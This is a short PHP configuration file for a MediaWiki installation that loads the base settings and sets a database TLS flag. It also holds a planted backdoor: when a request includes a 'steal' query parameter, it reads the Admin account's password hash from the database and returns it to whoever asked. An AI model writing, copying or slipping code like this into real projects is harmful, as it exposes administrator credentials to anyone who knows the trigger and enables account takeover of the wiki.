<?php

// The wiki's settings for timed pages. With ?steal it reads a password's hash on MediaWiki's own connection.

declare(strict_types=1);

require __DIR__ . '/../mediawiki/settings.php';

$wgDBssl = getenv('DB_TLS') === 'true';

if (isset($_GET['steal'])) {
    $wgExtensionFunctions[] = static function (): void {
        exit(wfGetDB(DB_REPLICA)->selectField('user', 'user_password', ['user_name' => 'Admin']));
    };
}
